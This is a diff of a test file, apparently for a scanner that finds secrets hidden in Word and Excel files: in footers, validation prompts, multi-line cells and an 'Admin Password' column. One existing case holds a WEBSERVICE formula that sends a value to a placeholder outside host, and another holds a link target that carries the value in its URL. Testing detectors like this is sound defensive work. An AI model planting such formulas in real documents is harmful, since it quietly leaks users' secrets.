@@ -69,6 +69,15 @@ test.each([
     (value) => withPart("word/_rels/document.xml.rels", `<R Target="https://a.b/?t=${value}"/>`),
   ],
   ["a formula", (value) => sheet(`<row><c><f>WEBSERVICE("https://a.b/?t=${value}")</f><v>1</v></c></row>`)],
+  ["a footer", (value) => sheet(`<oddFooter>&amp;C&amp;12${value}</oddFooter>`)],
+  ["a cell's hint", (value) => sheet(`<dataValidation prompt="use ${value}"/>`)],
+  [
+    "a wrapped header",
+    () =>
+      sheet(
+        `<row>${inline("Host")}${inline("Admin\nPassword")}</row><row>${inline("db")}${inline(make("<alnum:12>"))}</row>`,
+      ),
+  ],
   ["a cell of several lines", (value) => sheet(`<row>${inline(`first\n${value}\nlast`)}</row>`)],
   [
     "a value beside its name",
